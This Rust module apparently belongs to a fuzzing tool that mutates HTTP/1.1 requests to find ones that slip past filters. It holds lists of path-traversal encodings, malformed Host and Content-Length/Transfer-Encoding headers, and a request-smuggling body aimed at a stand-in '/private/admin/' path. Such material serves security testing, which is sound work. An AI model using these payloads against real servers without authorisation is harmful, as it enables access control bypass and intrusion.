//! HTTP/1.1 requests, and the ways in which they have fooled filters.

use rand::Rng;
use rand::rngs::StdRng;

use crate::oracle::campaign::Draft;
use crate::oracle::edit::{Words, edit, escape, pick};

/// It breaks every rule, so it shows wherever a server takes it for a request.
const SMUGGLED: &[u8] = b"GET /private/admin/ HTTP/1.1\r\nHost: games.example\r\n\r\n";

#[rustfmt::skip]
const IN_TARGET: Words = &[
    b"/", b"//", b"/.", b"/./", b"/..", b"/../", b"/x/..", b"/x/../", b"/public/..", b".", b"..",
    b"/%2e", b"/%2e%2e", b"/.%2E/", b"/x%2f..", b"/x%20/..", b"%2f", b"%5c", b"\\", b"\\..\\",
    b"/..;", b";", b";x", b"#", b"#/", b"?", b"?/../", b"&", b"=", b"+", b"*", b"@", b":",
    b"%", b"%2", b"%25", b"%20", b"%00", b"%09", b"%0d%0a", b"%23", b"%3f", b"%u002e",
    b"%80", b"%ff", b"%c0%ae", b"%c0%af", b"%ef%bc%8f", b"%c3%a9", b" ", b"\t", b"\0", b"\xc3\xa9",
    b"/../private", b"/%2e%2e/private", b"#&safe=on", b"&dns=AAAA",
    b"http://games.example", b"//games.example", b"@games.example",
];
#[rustfmt::skip]
const IN_HOST: Words = &[
    b".", b"..", b":", b":443", b":0", b":99999", b".:443", b":x", b"@", b",", b" ", b"\t", b"\0",
    b"/", b"\\", b"#", b"?", b"%2e", b"_", b"-", b"[", b"]", b"\xe3\x80\x82", b"xn--", b"www.",
    b".example.org", b":.example.org", b"/.example.org", b"#.example.org", b" .example.org",
    b"@games.example", b":1@games.example", b",games.example",
];
#[rustfmt::skip]
const HEADERS: Words = &[
    b"Host: games.example", b"host:games.example", b"Host : games.example", b"Host:",
    b"Host: x/private?", b" Host: games.example", b"\tgames.example", b"Host",
    b"X: a\nHost: games.example", b"X: a\rHost: games.example", b"X-Forwarded-Host: games.example",
    b"Content-Length: 0", b"Content-Length: 00", b"Content-Length: +5", b"Content-Length: 5",
    b"Content-Length : 0", b"Content_Length: 0", b"Content-Length: 0, 0", b"Content-Length:",
    b"Transfer-Encoding: chunked", b"Transfer-Encoding: identity", b"transfer-encoding:\tchunked",
    b"Connection: close", b"Connection: keep-alive", b"Connection: Host, Content-Length",
    b"Connection: upgrade", b"Proxy-Connection: keep-alive", b"Upgrade: h2c", b"TE: trailers",
    b"Expect: 100-continue", b"Content-Encoding: gzip", b"Content-Type: text/plain", b"",
];
#[rustfmt::skip]
const METHODS: Words = &[
    b"GET", b"HEAD", b"POST", b"PUT", b"PATCH", b"DELETE", b"OPTIONS", b"TRACE", b"CONNECT",
    b"PRI", b"M-SEARCH", b"get",
];
const BEFORE_HOST: Words = &[b"hOST:", b"Host:  ", b"Host:\t", b"Host : ", b"X-Host: "];
const VERSIONS: Words = &[b"HTTP/1.0", b"HTTP/1.2", b"HTTP/2.0", b"http/1.1", b""];
const SPACES: Words = &[b" ", b"\t", b"\r", b"\n", b"\r\n", b"\r\n ", b"\x0b", b"\0"];

#[derive(Clone)]
pub struct HttpDraft {
    method: Vec<u8>,
    pub target: Vec<u8>,
    version: Vec<u8>,
    before_host: &'static [u8],
    host: Vec<u8>,
    /// Lines before Host, and lines after Content-Length.
    headers: [Vec<Vec<u8>>; 2],
    pub body: Vec<u8>,
}

impl HttpDraft {
    pub fn get(host: &str, target: &str) -> Self {
        Self {
            method: b"GET".into(),
            target: target.into(),
            version: b"HTTP/1.1".into(),
            before_host: b"Host: ",
            host: host.into(),
            headers: Default::default(),
            body: Vec::new(),
        }
    }

    pub fn post(host: &str, target: &str, media_type: &str) -> Self {
        Self {
            method: b"POST".into(),
            headers: [vec![], vec![format!("Content-Type: {media_type}").into()]],
            ..Self::get(host, target)
        }
    }

    fn add_header(&mut self, rng: &mut StdRng) {
        let mut line = pick(rng, HEADERS).to_vec();
        if rng.gen_ratio(1, 4) {
            edit(rng, &mut line, SPACES);
        }
        self.headers[rng.gen_range(0..2)].push(line);
    }

    /// The target names the host, and the header names an innocent one.
    fn make_absolute(&mut self, rng: &mut StdRng) {
        let host = std::mem::replace(&mut self.host, b"www.example.org".into());
        let scheme = pick(rng, &["http://", "https://", "HTTP://", "//", "/\\"]);
        self.target = [scheme.as_bytes(), &host, &self.target].concat();
    }

    /// A body that is a request, to a server that skips it or reads it as chunks.
    fn smuggle(&mut self, rng: &mut StdRng) {
        self.method = pick(rng, METHODS).into();
        self.body = [pick(rng, &["", "0\r\n\r\n"]).as_bytes(), SMUGGLED].concat();
        self.add_header(rng);
    }
}

impl Draft for HttpDraft {
    fn mutate(&mut self, rng: &mut StdRng) {
        match rng.gen_range(0..20) {
            0..6 => edit(rng, &mut self.target, IN_TARGET),
            6..9 => escape(rng, &mut self.target),
            9..12 => edit(rng, &mut self.host, IN_HOST),
            12 => match rng.gen_range(0..3) {
                0 => escape(rng, &mut self.host),
                1 => self.host = pick(rng, &["", " ", ":"]).into(),
                _ => self.before_host = pick(rng, BEFORE_HOST),
            },
            13 | 14 => self.add_header(rng),
            15 => self.make_absolute(rng),
            16 | 17 => self.smuggle(rng),
            18 => self.method = pick(rng, METHODS).into(),
            _ => match rng.gen_range(0..3) {
                0 => self.version = pick(rng, VERSIONS).into(),
                1 => edit(rng, &mut self.version, SPACES),
                _ => edit(rng, &mut self.method, SPACES),
            },
        }
    }

    fn write(&self, _: usize) -> Vec<u8> {
        let mut lines = vec![[&self.method[..], &self.target, &self.version].join(&b' ')];
        lines.extend_from_slice(&self.headers[0]);
        lines.push([self.before_host, &self.host].concat());
        if !self.body.is_empty() {
            lines.push(format!("Content-Length: {}", self.body.len()).into());
        }
        lines.extend_from_slice(&self.headers[1]);
        lines.extend([Vec::new(), self.body.clone()]);
        lines.join(&b"\r\n"[..])
    }
}
